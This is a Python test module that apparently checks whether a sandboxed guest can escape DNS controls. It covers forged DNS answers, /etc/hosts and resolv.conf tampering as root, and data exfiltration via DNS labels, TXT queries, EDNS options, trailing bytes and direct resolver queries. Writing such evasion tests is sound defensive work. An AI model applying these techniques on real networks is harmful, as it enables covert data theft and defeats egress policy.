"""DNS: lying to oneself about a name, lying to the gateway, and leaking through queries."""

import dns.edns
import dns.message
import dns.rrset

from caisson_lib.base.guest_network import GATEWAY_ADDRESS
from tests.support.testbed.addresses import API, FORBIDDEN, RESOLVER
from tests.support.testbed.probe import request
from tests.system.security.evasions.controls import POISONED, lying_resolver, routed, wider_policy
from tests.system.security.evasions.table import Table, reached

table = Table()
leaked = reached(RESOLVER)


def _ask(trial, name, kind="A", *, server=GATEWAY_ADDRESS, trailing=b"", **options):
    """An honest query follows on the same socket, as the first may get no answer."""
    with trial.guest.udp(server, 53) as sock:
        sock.send(dns.message.make_query(name, kind, **options).to_wire() + trailing)
        sock.send(dns.message.make_query("api.test", "A").to_wire())
        sock.receive()


@table.add("Forged DNS", "An allowed name in `/etc/hosts`", reached(FORBIDDEN), routed)
def _(trial):
    script = f"""
        cp /etc/hosts /tmp/hosts
        echo {FORBIDDEN} api.test >> /etc/hosts
        curl --insecure https://api.test/{trial.marker}
        cat /tmp/hosts > /etc/hosts"""
    trial.guest.box.run(script, user="root", check=True)


@table.add(
    "Forged DNS", "A name server in the guest that forges answers", reached(FORBIDDEN), routed
)
def _(trial):
    trial.guest.call("forge_answers", FORBIDDEN)
    script = f"""
        cp /etc/resolv.conf /tmp/resolv.conf
        echo nameserver 127.0.0.1 > /etc/resolv.conf
        curl --ipv4 --write-out ' %{{remote_ip}}' http://api.test/{trial.marker}
        cat /tmp/resolv.conf > /etc/resolv.conf"""
    assert trial.guest.box.run(script, user="root").stdout.endswith(FORBIDDEN)


@table.add("Forged DNS", "Answers sent to the gateway unasked", reached(FORBIDDEN), lying_resolver)
def _(trial):
    name = f"{trial.marker}.{POISONED}"
    query = dns.message.make_query(name, "A")
    response = dns.message.make_response(query)
    with trial.guest.udp(GATEWAY_ADDRESS, 53) as sock:
        for message in (response, query):
            message.answer.append(dns.rrset.from_text(f"{name}.", 3600, "IN", "A", FORBIDDEN))
            sock.send(message.to_wire())
    with trial.guest.tcp(name) as connection:
        connection.ask(request(name, "/", trial.tag))


@table.add("Data in DNS", "In a forbidden name", leaked, routed)
def _(trial):
    trial.guest.resolve(f"{trial.marker}.forbidden.test")


@table.add("Data in DNS", "In a label below an allowed name", leaked, routed)
def _(trial):
    _ask(trial, f"{trial.marker}.api.test")


@table.add("Data in DNS", "In a TXT query that a wildcard rule covers", leaked, routed)
def _(trial):
    _ask(trial, f"{trial.marker}.wild.test", "TXT")


@table.add("Data in DNS", "In an EDNS option of an allowed query", leaked, routed)
def _(trial):
    option = dns.edns.GenericOption(65001, trial.marker.encode())
    _ask(trial, "api.test", use_edns=0, options=[option])


@table.add("Data in DNS", "After the end of an allowed query", leaked, routed)
def _(trial):
    _ask(trial, "api.test", trailing=trial.marker.encode())


@table.add("Data in DNS", "Straight to the worker's resolver", leaked, routed)
def _(trial):
    _ask(trial, f"{trial.marker}.forbidden.test", server=RESOLVER)


@table.add("Data in DNS", "Over TCP", leaked, routed)
def _(trial):
    query = dns.message.make_query(f"{trial.marker}.forbidden.test", "A")
    with trial.guest.tcp(RESOLVER, 53) as connection:
        connection.send(query.to_wire(prepend_length=True))
        connection.receive()


@table.add("Data in DNS", "Other bytes to port 53 of an allowed host", reached(API), routed)
def _(trial):
    with trial.guest.udp("api.test", 53) as sock:
        sock.send(trial.marker.encode())


@table.add("Data in DNS", "In a name for the gateway itself to look up", leaked, wider_policy)
def _(trial):
    name = f"{trial.marker}.forbidden.test"
    try:
        address = trial.guest.resolve(name)
    except OSError:
        address = trial.guest.resolve("api.test")
    trial.guest.get(name, at=address)
